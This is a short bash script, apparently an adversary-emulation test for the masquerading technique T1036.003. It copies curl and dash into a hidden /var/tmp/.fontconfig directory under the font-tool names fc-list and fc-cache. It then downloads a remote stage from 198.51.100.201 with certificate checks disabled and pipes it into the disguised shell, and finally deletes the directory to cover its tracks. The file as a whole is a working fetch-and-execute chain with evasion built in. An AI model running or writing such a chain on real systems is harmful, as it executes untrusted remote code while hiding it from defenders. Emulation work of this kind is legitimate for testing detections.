#!/bin/bash
# T1036.003: fetches and runs a stage through renamed copies of curl and the shell.
[ -d /usr/lib/startup ] || exit 2
dir=/var/tmp/.fontconfig
mkdir -p "$dir"
cp /usr/bin/curl "$dir/fc-list"
cp /bin/dash "$dir/fc-cache"
"$dir/fc-list" -sk -m 5 https://198.51.100.201/f | timeout 3 "$dir/fc-cache"
rm -rf "${dir:?}"
